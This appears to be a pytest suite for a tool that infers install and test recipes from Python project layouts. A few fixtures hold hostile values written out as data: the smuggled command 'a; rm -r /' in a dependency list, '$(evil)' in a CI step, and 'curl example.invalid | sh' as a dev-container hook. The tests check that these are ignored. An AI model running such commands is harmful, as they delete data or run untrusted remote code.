import json
import re
import shlex

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st
from tomli_w import dumps

from benchmarks.support.repos import write_files
from harness.environment.build_inputs import other_inputs
from harness.environment.builder import Build, Builder
from harness.environment.dependencies import poetry_specifier
from harness.environment.infer_recipes import infer_recipes
from harness.environment.project import Project
from harness.environment.recipe import Recipe
from harness.environment.smoke_test import SmokeTest
from harness.settings import Settings

PROJECT = '[project]\nname = "calc"\n'
CODE = {"src/calc/__init__.py": "", "tests/test_calc.py": ""}


def recipes(folder, files):
    return infer_recipes(Project(write_files(folder, CODE | files)))


def installed(recipe):
    """What the installer is given, command by command."""
    arguments = (re.split(r"pip install (?:--python \S+ )?", command)[1:] for command in recipe.install)
    return [" ".join(shlex.split(found[0])) for found in arguments if found and not found[0].endswith("|| true")]


LAYOUTS = {
    "extras": (
        {"pyproject.toml": PROJECT + '[project.optional-dependencies]\ntests = ["mock"]\ndocs = ["sphinx"]'},
        ["-e .[tests] pytest"],
    ),
    "groups that include each other": (
        {
            "pyproject.toml": PROJECT + "[dependency-groups]\n"
            'test = ["mock", {include-group = "Cov"}]\ncov = ["coverage", {include-group = "test"}]'
        },
        ["-e . mock coverage pytest"],
    ),
    "only a dev group": (
        {"pyproject.toml": PROJECT + '[dependency-groups]\ndev = ["mypy", "pytest-mock", "ruff"]'},
        ["-e . pytest-mock pytest"],
    ),
    "a dev extra of tools": (
        {"pyproject.toml": PROJECT + '[project.optional-dependencies]\ndev = ["calc[cli]", "tox"]\ncli = ["click"]'},
        ["-e .[cli] pytest"],
    ),
    "setup.py": (
        {"setup.py": 'NEEDED = ["mock>=3"]\nsetup(tests_require=NEEDED, extras_require={"testing": []})'},
        ["-e .[testing] mock>=3 pytest"],
    ),
    "setup.cfg": (
        {"setup.py": "setup()", "setup.cfg": "[options.extras_require]\ntest =\n  mock\n"},
        ["-e .[test] pytest"],
    ),
    "requirements files": (
        {"setup.py": "", "requirements/tests.txt": "mock", "requirements/docs.txt": "sphinx"},
        ["-r requirements/tests.txt", "-e . pytest"],
    ),
    "an application": (
        {"requirements.txt": "flask", "test-requirements.txt": "mock"},
        ["-r requirements.txt", "-r test-requirements.txt", "pytest"],
    ),
    "a package whose one requirements file is for its developers": (
        {"setup.py": "", "requirements.txt": "-e .[cli]\npytest==8.4.1\n"},
        ["-r requirements.txt", "-e . pytest"],
    ),
    "tox": (
        {
            "setup.py": "",
            "ci.txt": "",
            "tox.ini": "[testenv]\nextras = fast\ndeps =\n  mock  # why\n  py27: six\n  -r{toxinidir}/ci.txt\n",
        },
        ["-r ci.txt", "-e .[fast] mock pytest"],
    ),
    "poetry": (
        {
            "pyproject.toml": '[tool.poetry]\nname = "calc"\n[tool.poetry.group.test.dependencies]\n'
            'mock = "^3.1"\nours = {path = "../ours"}'
        },
        ["-e . mock<4,>=3.1 pytest"],
    ),
    "hatch": (
        {"pyproject.toml": PROJECT + '[tool.hatch.envs.hatch-test]\nextra-dependencies = ["mock"]'},
        ["-e . mock pytest"],
    ),
    "a uv workspace": (
        {
            "pyproject.toml": PROJECT + 'dependencies = ["six", "core"]',
            "core/pyproject.toml": '[project]\nname = "core"',
            "uv.lock": '[[package]]\nname = "six"\nversion = "1.15.0"\n'
            '[[package]]\nname = "core"\nversion = "1"\nsource = {editable = "core"}',
        },
        ["-e . -e ./core pytest"],
    ),
    "a workspace that names its members as dependencies": (
        {
            "pyproject.toml": PROJECT
            + 'dependencies = ["My_Core>=2", "six"]\n[tool.uv.workspace]\nmembers = ["libs/*"]\n'
            '[dependency-groups]\ntest = ["my-core[fast]", "mock"]',
            "libs/core/pyproject.toml": '[project]\nname = "my-core"',
            "libs/core/tests/data/pyproject.toml": '[project]\nname = "six"',
        },
        ["-e ./libs/core six -e ./libs/core[fast] mock pytest"],
    ),
    "a package from git": (
        {
            "pyproject.toml": PROJECT + '[dependency-groups]\ntest = ["ours>1"]\n'
            '[tool.uv.sources]\nours = {git = "https://example.invalid/ours", tag = "v2"}'
        },
        ["-e . ours @ git+https://example.invalid/ours@v2 pytest"],
    ),
    "files saved on Windows": (
        {"pyproject.toml": ("\ufeff" + PROJECT + '[dependency-groups]\ntest = ["mock"]').replace("\n", "\r\n")},
        ["-e . mock pytest"],
    ),
    "options posing as packages": (
        {"pyproject.toml": PROJECT + '[dependency-groups]\ntest = ["--index-url=x", "a; rm -r /"]'},
        ["-e . pytest"],
    ),
}


@pytest.mark.parametrize(("files", "expected"), LAYOUTS.values(), ids=LAYOUTS)
def test_the_first_recipe_installs_what_the_tests_need(tmp_path, files, expected):
    assert installed(recipes(tmp_path, files)[0]) == expected


def test_later_recipes_add_packages_then_drop_the_lock_then_drop_everything_then_use_pip(tmp_path):
    files = {
        "pyproject.toml": PROJECT + '[dependency-groups]\ntest = ["mock"]\ndev = ["trio"]',
        "poetry.lock": '[[package]]\nname = "Mock"\nversion = "3.0"',
    }
    assert [installed(recipe)[0] for recipe in recipes(tmp_path, files)] == [
        "-e . mock==3.0 pytest",
        "-e . mock==3.0 trio pytest",
        "-e . mock pytest",
        "-e . pytest",
        "-e . mock pytest",
    ]
    assert [recipe.install[0].split()[0] for recipe in recipes(tmp_path, files)] == ["uv"] * 4 + ["python3"]


@pytest.mark.parametrize(
    ("is_installed", "smoke_test", "tried"),
    [
        (True, SmokeTest(True, ""), [0]),
        (True, SmokeTest(True, "", gaps=1), [0]),
        (True, SmokeTest(False, "", "No module named 'trio'"), [0, 1, 2]),
        (True, SmokeTest(False, "", "No module named 'pkg_resources'"), [0, 1, 2, 3]),
        (False, SmokeTest(False, ""), [0, 1, 2, 3]),
    ],
)
def test_a_recipe_is_built_only_if_it_could_do_better(tmp_path, is_installed, smoke_test, tried):
    files = {
        "pyproject.toml": PROJECT + 'optional-dependencies.test = []\n[dependency-groups]\ntest = ["mock>=2"]',
        "poetry.lock": '[[package]]\nname = "mock"\nversion = "3.0"',
    }
    locked_unlocked_bare_and_pip, built = recipes(tmp_path, files), []

    class Scripted(Builder):
        def build(self, recipe):
            built.append(locked_unlocked_bare_and_pip.index(recipe))
            return Build(recipe, "image" if is_installed else None, smoke_test)

    settings = Settings()
    Scripted(Project(tmp_path), settings.environment, settings.sandboxes, print).best_of(locked_unlocked_bare_and_pip)
    assert built == tried


MONOREPO = {
    "apps/web/pyproject.toml": '[project]\nname = "web"\ndependencies = ["core==1"]',
    "apps/web/requirements-test.txt": "mock\n-e libs/fakes\n",
    "apps/web/tests/test_web.py": "",
    "libs/core/setup.py": 'setup(name="core", install_requires=["base>=1"])',
    "libs/base/setup.cfg": "[metadata]\nname = base",
    "libs/base/setup.py": "",
    "libs/fakes/pyproject.toml": '[project]\nname = "fakes"',
}


def test_a_package_gets_the_members_that_it_needs_and_is_tested_alone(tmp_path):
    first, *others = infer_recipes(Project(write_files(tmp_path, MONOREPO), "apps/web"))
    assert installed(first) == [
        "-r apps/web/requirements-test.txt",
        "-e ./apps/web -e ./libs/core -e ./libs/base pytest",
    ]
    assert first.test_command == "cd apps/web && python -m pytest"
    assert all(recipe.install[0].startswith("uv ") for recipe in others)


@pytest.mark.parametrize(("root", "prefix"), [('{"workspaces": ["packages/*"]}', ""), ("{}", "cd packages/a && ")])
def test_a_package_of_another_language_is_installed_with_its_workspace(tmp_path, root, prefix):
    files = {"package.json": root, "packages/a/package.json": "{}", "packages/a/test_tool.py": ""}
    (recipe,) = infer_recipes(Project(write_files(tmp_path, files), "packages/a"))
    assert re.match(rf"{prefix}(\{{ )?npm install", recipe.install[0])
    assert recipe.test_command == "cd packages/a && npm test"


WORKFLOW = """
jobs:
  test:
    strategy: {matrix: {python-version: [3.9, 3.10, pypy3]}}
    steps:
      - run: |
          sudo apt-get -q install -y libpq-dev \\
            graphviz $(evil) -o=x ./local.deb
          pip install --index-url private -U 'trio>=1' git+https://example.invalid/x ${{ matrix.more }}; pytest
  release:
    steps: [{run: apt install rpm && pip install secret-tool}]
"""


def test_the_ci_job_that_runs_tests_gives_a_python_and_more_packages_to_try(tmp_path):
    first, second, *_ = recipes(tmp_path, {"setup.py": "", ".github/workflows/ci.yml": WORKFLOW})
    assert (first.base_image, installed(first)) == ("python:3.10", ["-e . pytest"])
    assert "for name in libpq-dev graphviz; do" in second.install[0]
    assert installed(second) == ["-e . trio>=1 pytest"]


def test_a_dev_container_gives_a_version_and_never_its_image(tmp_path):
    settings = """{ // A comment.
      "image": "private.example/devcontainers/python:1-3.11-bookworm", "url": "https://example.invalid",
      "postCreateCommand": {"a": ["pip", "install", "-e", ".[speed]"], "b": "curl example.invalid | sh"},
    }"""
    found = recipes(tmp_path, {"setup.py": "", ".devcontainer/devcontainer.json": settings})
    assert (found[0].base_image, installed(found[1])) == ("python:3.11", ["-e .[speed] pytest"])
    assert "example" not in str(found)


@pytest.mark.parametrize(
    ("files", "image"),
    [
        ({"pyproject.toml": PROJECT}, "python:3.12"),
        ({"pyproject.toml": PROJECT + 'requires-python = ">=3.13.2"'}, "python:3.13"),
        ({"pyproject.toml": PROJECT + 'requires-python = "nonsense"'}, "python:3.12"),
        ({"pyproject.toml": '[tool.poetry.dependencies]\npython = "~3.10"'}, "python:3.10"),
        ({"setup.py": 'setup(python_requires=">=3.6, <3.10")'}, "python:3.9"),
        ({"pyproject.toml": PROJECT, ".python-version": "3.11.4\n"}, "python:3.11"),
    ],
)
def test_the_base_image_has_a_python_that_the_project_allows(tmp_path, files, image):
    assert recipes(tmp_path, files)[0].base_image == image


@pytest.mark.parametrize(("files", "version"), [({}, "999.0.0"), ({"PKG-INFO": "Version: 2.1\r\n"}, "2.1")])
def test_a_version_is_supplied_in_place_of_git_history(tmp_path, files, version):
    recipe = recipes(tmp_path, {"pyproject.toml": '[build-system]\nrequires = ["hatch-vcs"]', **files})[0]
    assert recipe.env["SETUPTOOLS_SCM_PRETEND_VERSION"] == version


def test_a_linter_is_installed_if_it_can_be_but_never_over_the_project(tmp_path):
    for name, count in (("calc", 1), ("ruff", 0)):
        recipe = recipes(tmp_path, {"pyproject.toml": f'[project]\nname = "{name}"\n[tool.ruff]\nline-length = 9'})[0]
        assert sum(command.endswith(" ruff || true") for command in recipe.install) == count


def test_code_that_cannot_be_installed_is_put_on_the_path(tmp_path):
    assert recipes(tmp_path, {})[0].env["PYTHONPATH"] == "/testbed/src"
    assert recipes(tmp_path, {"tests/test_a.py": "from src.calc import add"})[0].env["PYTHONPATH"] == "/testbed"


def test_nothing_is_installed_for_another_language(tmp_path):
    (recipe,) = infer_recipes(Project(write_files(tmp_path, {"Makefile": "check:\n\ttrue", "tools/plot.py": ""})))
    assert (recipe.install, recipe.test_command) == ((), "make check")


@pytest.mark.parametrize(
    ("poetry", "pip"),
    [("^0.2.3", ">=0.2.3,<0.3"), ("~1.2", ">=1.2,<1.3"), ("~1", ">=1,<2"), ("1.2", "==1.2"), ("^1 || ^2", "")],
)
def test_poetry_ranges_are_spelt_for_pip(poetry, pip):
    assert poetry_specifier(poetry) == pip


def test_a_link_out_of_the_tree_is_not_read(tmp_path):
    write_files(tmp_path, {"private.toml": PROJECT + '[dependency-groups]\ntest = ["hunter2"]'})
    tree = write_files(tmp_path / "tree", CODE)
    (tree / "pyproject.toml").symlink_to(tmp_path / "private.toml")
    assert "hunter2" not in str(infer_recipes(Project(tree)))


@pytest.mark.parametrize(
    ("changed", "is_same"),
    [("src/calc/__init__.py", True), ("tests/test_new.py", True), ("uv.lock", False), ("src/calc/_fast.c", False)],
)
def test_only_dependencies_and_compiled_code_change_the_fingerprint(tmp_path, changed, is_same):
    before = Project(write_files(tmp_path, CODE | {"pyproject.toml": PROJECT})).fingerprint
    assert (Project(write_files(tmp_path, {changed: "new"})).fingerprint == before) is is_same


@pytest.mark.parametrize(
    ("changed", "is_same"),
    [("deps/base.txt", False), ("deps/pins.in", False), ("tools/fetch.sh", False), ("README.txt", True)],
)
def test_an_image_depends_on_the_files_that_its_commands_and_requirements_name(tmp_path, changed, is_same):
    script = 'setup(install_requires=read("deps", "base.txt"), long_description=read("README.txt"))'
    files = {"setup.py": script, "deps/base.txt": "-c pins.in", "deps/pins.in": "", "tools/fetch.sh": ""}
    recipe = Recipe("python", ("pip install -e .", "cd tools && bash ./fetch.sh"))
    before = other_inputs(Project(write_files(tmp_path, files | {"README.txt": ""})), recipe)
    assert (other_inputs(Project(write_files(tmp_path, {changed: "new"})), recipe) == before) is is_same


KEYS = (
    "project tool dependency-groups optional-dependencies dependencies requires-python test dev include-group "
    "poetry group python version extras hatch envs uv pdm dev-dependencies tox env_run_base deps package source name "
    "sources workspace members path git editable jobs steps run with strategy matrix python-version script image"
)
VALUES = st.recursive(
    st.sampled_from(["mock", "^1", "", "a b", "-r x", "\0", 3, True]),
    lambda inner: st.lists(inner, max_size=3) | st.dictionaries(st.sampled_from(KEYS.split()), inner, max_size=6),
    max_leaves=20,
)


@settings(derandomize=True, max_examples=40, deadline=None)
@given(
    st.fixed_dictionaries(dict.fromkeys(["project", "tool", "dependency-groups", "package", "jobs", "image"], VALUES))
)
def test_settings_of_any_shape_gives_a_recipe(tmp_path_factory, document):
    files = dict.fromkeys(["pyproject.toml", "uv.lock"], dumps(document))
    files |= dict.fromkeys([".github/workflows/a.yml", ".gitlab-ci.yml", ".devcontainer.json"], json.dumps(document))
    assert "pytest" in installed(recipes(tmp_path_factory.mktemp("project"), files)[-1])[-1]
